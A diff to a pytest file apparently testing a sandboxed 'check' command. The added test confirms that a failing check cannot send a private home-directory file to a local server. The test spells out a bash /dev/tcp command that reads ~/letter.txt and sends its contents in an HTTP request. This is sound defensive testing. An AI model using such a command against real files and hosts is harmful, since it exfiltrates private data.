@@ -7,6 +7,7 @@ from pathlib import Path
 
 import pytest
 from harness import DONE, FIX, FIXED, PYTEST, ending
+from servers import Site
 
 from supervisor.testing import claim, write
 
@@ -141,6 +142,16 @@ def test_check_finds_the_port_of_a_test_that_only_connects(project):
         port = database.getsockname()[1]
         done = project.cli("check", "--json", "--check", f"exec 3<>/dev/tcp/127.0.0.1/{port}")
     assert json.loads(done.stdout)["config"] == {"reach": [f"localhost:{port}"]}
+
+
+def test_check_never_lets_a_failing_test_send_a_private_file_to_a_local_server(project):
+    (project.home / "letter.txt").write_text("private")
+    with Site() as site:
+        send = (
+            f"exec 3<>/dev/tcp/127.0.0.1/{site.port}; printf 'GET /%s HTTP/1.0\\n\\n' $(cat ~/letter.txt) >&3; cat <&3"
+        )
+        project.cli("check", "--check", f"{send}; false")
+    assert set(site.asked) == {"GET /"}
 
 
 def test_check_proposes_the_setup_that_builds_an_ignored_file(project):
